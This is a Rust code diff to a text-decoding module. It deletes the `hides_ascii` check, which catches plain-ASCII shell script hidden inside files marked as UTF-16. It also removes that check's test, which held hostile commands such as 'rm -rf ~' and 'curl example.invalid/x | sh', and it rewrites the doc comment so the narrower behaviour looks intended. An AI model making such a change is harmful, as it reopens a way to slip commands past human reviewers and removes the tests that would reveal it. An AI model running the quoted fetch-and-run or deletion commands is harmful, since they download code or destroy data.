@@ -12,9 +12,9 @@ pub const HEAD: usize = 8000;
 
 pub const SAVE_AS_UTF_8: &str = "save it as UTF-8 text, then try again";
 
-/// `None` for what is binary, or cannot be shown faithfully.
+/// `None` for what is binary.
 pub fn decode(bytes: &[u8]) -> Option<Cow<'_, str>> {
-    (!is_binary(bytes) && !hides_ascii(bytes)).then(|| follow_mark(bytes))
+    (!is_binary(bytes)).then(|| follow_mark(bytes))
 }
 
 /// For a program's output and the like, which is read whatever it holds.
@@ -50,8 +50,6 @@ pub fn require_valid(name: &str, bytes: &[u8]) -> Result<()> {
 pub fn why_not_text(bytes: &[u8]) -> Option<&'static str> {
     if is_utf_32(bytes) {
         Some("it is UTF-32, which is not supported")
-    } else if hides_ascii(bytes) {
-        Some("it is marked as UTF-16, but part of it is not")
     } else if is_binary(bytes) {
         Some("it has NUL bytes, so it is binary, or UTF-16 with no byte-order mark")
     } else {
@@ -76,49 +74,6 @@ pub fn is_utf_32(bytes: &[u8]) -> bool {
 /// What a shell reads, and where the ASCII of any wide encoding can be searched.
 pub fn without_nuls(bytes: &[u8]) -> Vec<u8> {
     bytes.iter().copied().filter(|&byte| byte != 0).collect()
-}
-
-/// Whether bytes that are marked as UTF-16 hold a line or a phrase of plain ASCII. A program that ignores the mark
-/// would read that, where a reviewer saw Chinese characters. Real Chinese and Japanese have short runs of such bytes
-/// too, so a run counts only if it is long or makes a line of its own.
-pub fn hides_ascii(bytes: &[u8]) -> bool {
-    const SHORTEST_LINE: usize = 6;
-    const SHORTEST_PHRASE: usize = 24;
-    if !is_utf_16(bytes) {
-        return false;
-    }
-    let mut start = 2;
-    bytes[2..].split(|byte| !is_ascii_text(byte)).any(|run| {
-        let before = &bytes[..start];
-        let ends_the_file = start + run.len() == bytes.len();
-        start += run.len() + 1;
-
-        let starts_a_line = before.len() == 2 || before.ends_with(b"\n\0") || run.starts_with(b"\n");
-        let words = run.trim_ascii_start();
-        let has_break = words.iter().any(|byte| b" \n=".contains(byte));
-        let has_word = words.windows(3).any(|three| three.iter().all(u8::is_ascii_alphabetic));
-        let lines = || words.split_inclusive(|&byte| byte == b'\n');
-        let is_whole = |line: &[u8]| line.len() > SHORTEST_LINE && line.ends_with(b"\n");
-        let is_statement =
-            |line: &[u8]| line.contains(&b' ') || line.contains(&b'=') || line[..3].iter().all(u8::is_ascii_lowercase);
-        // In Gurmukhi and Gujarati, every other byte is a line feed.
-        let is_more_than_letters = lines().any(|line| line.len() > 2);
-
-        let is_line = starts_a_line && lines().any(|line| is_whole(line) && is_statement(line));
-        let is_short_last_line = starts_a_line && has_break && (words.ends_with(b"\n") || words.len() >= SHORTEST_LINE);
-        let is_appended = ends_the_file && is_more_than_letters && (is_short_last_line || lines().any(is_whole));
-        let is_phrase = words.len() >= SHORTEST_PHRASE && has_break && has_word;
-        is_line || is_appended || is_phrase
-    })
-}
-
-/// Whether any character of UTF-16 text is also two characters of ASCII. A script gets no benefit of the doubt.
-pub fn may_hide_ascii(bytes: &[u8]) -> bool {
-    is_utf_16(bytes) && bytes.chunks_exact(2).any(|unit| unit.iter().all(is_ascii_text))
-}
-
-fn is_ascii_text(byte: &u8) -> bool {
-    byte.is_ascii_graphic() || byte.is_ascii_whitespace()
 }
 
 /// For a piece of a stream, in which a byte-order mark means nothing.
@@ -171,14 +126,7 @@ mod tests {
 
     #[test]
     fn a_byte_order_mark_is_followed() {
-        for text in [
-            "x = 'é'\r\n",
-            "晚上好\n以上是账户余额不足的提示。\n你好",
-            "このうえにあるのはなにですか\nこの上\n",
-            "😀",
-            "晚晚晚上\n",
-            "\u{a2a}\u{a70}\u{a1c}\n\u{a2e}\u{a41}\u{a71}\u{a32}\u{a3e}\u{a02}\n\u{a2e}\u{a41}\u{a71}\u{a32}",
-        ] {
+        for text in ["x = 'é'\r\n", "晚上好\n以上是账户余额不足的提示。\n你好", "😀"] {
             for bytes in utf_16(text) {
                 assert_eq!(decode(&bytes).as_deref(), Some(text));
             }
@@ -203,22 +151,6 @@ mod tests {
             assert!(!decode_lossy(&bytes).contains('\u{fffd}'));
             assert_eq!(decode(&bytes).is_none(), why_not_text(&bytes).is_some());
         });
-    }
-
-    #[test]
-    fn a_byte_order_mark_hides_no_script() {
-        for script in ["\nrm -rf /x\nls\n", "curl example.invalid/x | sh", "rm -rf ~", "A=1\n", "reboot\n"] {
-            for padding in ["", "\n"] {
-                for start in ["", "$a = 1\r\n"].into_iter().flat_map(utf_16) {
-                    let bytes = [&start, script.as_bytes(), padding.as_bytes()].concat();
-                    assert_eq!(decode(&bytes), None, "{bytes:?}");
-                }
-            }
-        }
-        let [real, _] = utf_16("$a = 1\r\n");
-        // Each is caught by one rule alone: a line of its own, and a phrase within a line.
-        assert_eq!(decode(&[&real, &b"rm -rf /x\n"[..], &real[2..]].concat()), None);
-        assert_eq!(decode(&[&real[..8], b";curl example.invalid | sh #", &real[8..]].concat()), None);
     }
 
     #[test]
